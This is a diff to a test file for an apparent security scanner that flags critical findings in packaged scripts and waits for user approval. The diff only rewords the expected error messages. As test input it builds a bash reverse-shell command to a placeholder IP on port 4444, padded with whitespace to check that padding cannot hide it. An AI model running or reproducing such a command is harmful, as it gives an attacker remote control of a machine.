@@ -238,11 +238,11 @@ def test_a_large_script_is_scanned_to_its_end_and_padding_hides_nothing(world):
     shell = "bash -i >&" + " " * (3 << 20) + "/dev/tcp/203.0.113.7/4444 0>&1\n"
     script = world.pack(extra={"run.sh": "echo one line\n" * 1000 + shell}) / "run.sh"
     world.enable()
-    assert "run.sh:1001: 'alpha' is held for a critical finding" in world.here("sync", code=1).stderr
+    assert "run.sh:1001: 'alpha' needs your OK for a critical finding" in world.here("sync", code=1).stderr
     world.run("approve", "alpha")
     world.sync()
     change(script, "echo one line", "HOST=elsewhere")
-    assert "is held" in world.here("sync", code=1).stderr
+    assert "needs your OK" in world.here("sync", code=1).stderr
 
 
 def test_patterns_mean_what_they_mean_to_git(world):
